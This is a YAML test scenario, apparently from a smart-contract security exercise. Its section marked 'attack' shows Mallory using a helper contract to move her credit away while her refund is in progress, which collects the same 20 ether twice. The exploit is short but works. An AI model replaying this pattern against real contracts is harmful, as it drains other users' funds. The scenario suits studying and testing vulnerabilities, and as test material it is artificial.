name: Mallory moves her credit away while it is being refunded
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  target: { source: prepaid_wallet.sol:PrepaidWallet }
  helper: { source: ../common.sol:Helper, args: [mallory] }
steps:
  - call: target.setMerchant(bob, true)
    from: deployer
  - call: target.topUp()
    from: alice
    value: 30 ether
  - call: target.pay(bob, 2 ether)
    from: alice
  - wait: 2 days
  - call: target.closeAccount()
    from: bob
  - call: target.topUp()
    from: bob
    value: 6 ether
  - call: target.transferCredit(bob, 1 ether)
    from: alice
# attack
  - call: helper.execute(target, "target.topUp()")
    from: mallory
    value: 20 ether
  - call: helper.queue(target, "target.transferCredit(mallory, 20 ether)")
    from: mallory
  - call: helper.execute(target, "target.closeAccount()")
    from: mallory
  - call: target.closeAccount()
    from: mallory
  - expect:
      balances: { mallory: 100 ether, helper: 20 ether }
